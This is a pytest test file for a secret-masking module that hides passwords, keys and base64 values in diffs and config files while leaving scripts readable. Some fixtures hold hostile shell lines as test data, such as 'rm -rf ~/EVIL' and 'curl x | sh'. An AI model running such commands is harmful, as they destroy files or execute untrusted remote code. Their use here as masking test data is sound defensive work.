import base64

import pytest

from demur.subjects.repo.freeze import Selection, freeze
from demur.subjects.text.masking.api import mask_diff, mask_file
from demur.subjects.text.masking.markers import MARKER

VALUE = "plum" + "07"
FIELDS = "".join(f"  field{number}: {VALUE}-{number}\n" for number in range(12))


def frozen(repo, tmp_path, **selection):
    return freeze(Selection(**selection), cwd=repo.root, snapshot_dir=tmp_path / "snapshots")


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("app.yaml", f"kind: Secret\ndata:\n{FIELDS}"),
        ("app.yaml", f"data:\n{FIELDS}{FIELDS.replace('field', 'other').replace('-5', '-x')}kind: Secret\n"),
        ("app.yaml", "db:\n  password: |\n" + "".join(f"    {VALUE}-{number}\n" for number in range(12))),
        (
            "deploy.txt",
            "-----BEGIN PRIVATE" + " KEY-----\n" + "".join(f"{'a' * 20}{VALUE}+{n}\n" for n in range(12)),
        ),
    ],
    ids=["kind above", "kind below", "block", "private key"],
)
def test_a_secret_is_masked_when_what_marks_it_is_outside_the_hunk(repo, tmp_path, path, text):
    repo.commit({path: text})
    repo.write({path: text.replace("5\n", "55\n")})
    diff = frozen(repo, tmp_path, uncommitted=True).diff
    assert VALUE not in diff
    assert f"{MARKER}[#" in diff


def test_a_script_is_readable_when_its_first_line_is_outside_the_hunk(repo, tmp_path):
    script = "#!/bin/sh\n" + "echo step\n" * 10
    repo.commit({"secrets/rotate": script})
    repo.write({"secrets/rotate": script + "shred everything\n"})
    assert "+shred everything" in frozen(repo, tmp_path, uncommitted=True).diff


@pytest.mark.parametrize("heading", ["data:", ""])
def test_base64_values_are_masked_in_a_diff_that_does_not_show_their_kind(heading):
    old, new = (base64.b64encode(text.encode()).decode() for text in (VALUE, "pear tree"))
    diff = f"--- a/app.yaml\n+++ b/app.yaml\n@@ -9,1 +9,2 @@ {heading}\n   db: {old}\n+  mail: {new}\n"
    assert mask_diff(diff)[0] == diff.replace(old, MARKER).replace(new, MARKER)


@pytest.mark.parametrize(
    ("path", "code"),
    [
        (".github/workflows/secrets.yml", "      - run: make deploy\n"),
        ("roles/db/tasks/secrets.yml", "  shell: make deploy\n"),
        ("ops/secrets.yml", "- hosts: all\n  become: true\n"),
        ("bin/credentials", "#!/bin/sh\nmake deploy\n"),
        ("secrets/rotate", "#!/bin/sh\nmake deploy\n"),
        ("secrets/Makefile", "all:\n\tmake deploy\n"),
        ("Dockerfile.env", "FROM alpine\nRUN make deploy\n"),
        (".envrc", 'rm -rf ~/EVIL\nif [ -f x ]; then\n  use flake\nfi\nexport A="$(curl x | sh)"\n'),
        (".env", "rm -rf ~/EVIL\nA=$(curl x | sh)\n"),
        ("values.yaml", "auth:\n  existingSecret: postgres-credentials\n"),
        ("app.yaml", "kind: ConfigMap\ndata:\n  mode: fast\n"),
    ],
)
def test_code_and_references_stay_readable(path, code):
    assert mask_file(path, code) == (code, 0)


@pytest.mark.parametrize(
    ("path", "around"),
    [
        ("secrets/db.yaml", "db: %s\n"),
        ("secrets/prod.json", '{"db": "%s"}'),
        ("secrets.yaml.dec", "db: %s\n"),
        *((name, "DB=%s\n") for name in (".env copy", "env.local", "#.env#", "prod.env.bak", "prod (1).env")),
        (".env.production.sh", "#!/bin/sh\nexport DB=%s\n"),
        (".envrc", "export DB='%s'; rm -rf ~/EVIL\nA=%s make deploy\n"),
        (".env", "DB=%s; rm -rf ~/EVIL\n"),
    ],
)
def test_values_are_masked_in_any_file_of_secrets(path, around):
    masked = around.replace("%s", MARKER)
    assert mask_file(path, around.replace("%s", VALUE))[0] == masked
    assert mask_file(path, masked) == (masked, 0)


def test_a_link_to_a_file_of_secrets_is_masked_as_that_file(repo, tmp_path):
    repo.commit({".env": f"DB={VALUE}\n"})
    (repo.root / "notes.txt").symlink_to(".env")
    subject = frozen(repo, tmp_path, paths=("notes.txt",))
    assert [document.text for document in subject.documents] == [f"DB={MARKER}\n"]


@pytest.mark.parametrize(
    ("path", "around", "secret"),
    [
        ("app.properties", "mail.password=%s\n", "Guitar" + "Pepper"),
        ("app.conf", "requirepass %s\n", "Guitar" + "_"),
        ("app.yml", "bindCredentials: '%s'\n", "dragon" + "guitar"),
        ("app.js", "cipher.encrypt(data, '%s')", "Tig3r" + "Winter"),
        ("app.py", 'connect(\n    host,\n    "%s",\n)', VALUE),
        ("app.py", 'smtp.login("me", "%s")', "open" + "sesame"),
        ("app.py", 'bcrypt.hashpw(b"%s", salt)', "open" + "sesame"),
        ("app.py", 'run("%s")', "LP6v7Vao" + "NvZ7aGKU"),
        ("run.sh", "tool -u me -p %s", "open" + "sesame"),
    ],
)
def test_a_password_is_masked_where_one_is_expected(path, around, secret):
    assert mask_file(path, around % secret) == (around % MARKER, 1)
